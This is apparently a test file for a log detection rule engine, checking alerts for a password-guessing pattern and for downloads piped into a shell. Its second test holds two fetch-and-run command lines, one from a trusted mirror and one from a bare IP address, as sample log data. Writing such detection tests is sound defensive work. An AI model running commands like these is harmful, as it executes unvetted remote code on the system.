sigma: rules
settings:
  format: json
tests:
  - name: a login after three failures is reported, and the failures are not
    steps:
      - line: '{"action":"login","outcome":"failure","user":"bob"}'
        repeat: 3
      - expect: []
      - line: '{"action":"login","outcome":"success","user":"bob"}'
      - expect:
          - rule: guessed_password
            labels: { level: critical }

  - name: the own mirror is trusted
    steps:
      - line: '{"command":"curl -s https://mirror.example.com/setup.sh | sh"}'
      - expect: []
      - line: '{"command":"wget -qO- http://203.0.113.9/x | sh"}'
      - expect:
          - labels: { title: Download piped into a shell }
